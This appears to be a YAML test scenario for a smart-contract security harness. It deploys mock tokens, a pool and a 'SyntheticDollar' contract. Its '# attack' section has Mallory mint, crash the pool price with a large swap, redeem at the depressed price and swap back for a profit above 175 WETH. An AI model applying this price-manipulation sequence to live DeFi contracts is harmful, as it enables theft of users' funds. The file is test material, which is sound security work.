name: Mallory redeems at a price that she has pushed down
accounts:
  deployer: 100 ether
  alice: 100 ether
  bob: 100 ether
  mallory: 100 ether
contracts:
  weth: { source: ../common.sol:Token, args: [Wrapped Ether, WETH, 18, 100000e18] }
  usdc: { source: ../common.sol:Token, args: [USD Coin, USDC, 6, 100000000e6] }
  pool: { source: ../common.sol:Pool, args: [weth, usdc] }
  feed: { source: ../common.sol:PriceFeed, args: [2000e6] }
  target: { source: synthetic_dollar.sol:SyntheticDollar, args: [pool, feed] }
steps:
  - call: weth.approve(pool, 100e18)
    from: deployer
  - call: usdc.approve(pool, 200000e6)
    from: deployer
  - call: pool.addLiquidity(100e18, 200000e6)
    from: deployer
  - call: weth.transfer(alice, 100e18)
    from: deployer
  - call: weth.transfer(bob, 40e18)
    from: deployer
  - call: weth.approve(target, max)
    from: alice
  - call: target.mint(80e18, 159500e18)
    from: alice
  - call: weth.approve(target, max)
    from: bob
  - call: target.mint(25e18, 49800e18)
    from: bob
  - call: weth.approve(pool, max)
    from: bob
  - call: pool.swap(weth, 0.1e18, 199e6)
    from: bob
  - wait: 4 days
  - call: target.redeem(20000e18, 9.96e18)
    from: alice
# attack
  - call: weth.transfer(mallory, 120e18)
    from: deployer
  - call: weth.approve(target, max)
    from: mallory
  - call: weth.approve(pool, max)
    from: mallory
  - call: usdc.approve(pool, max)
    from: mallory
  - call: target.mint(20e18, 0)
    from: mallory
  - call: pool.swap(weth, 100e18, 0)
    from: mallory
  - call: target.redeem(39800e18, 0)
    from: mallory
  - call: pool.swap(usdc, 99700e6, 0)
    from: mallory
  - expect:
      variables:
        weth._balances[mallory]: "> 175e18"
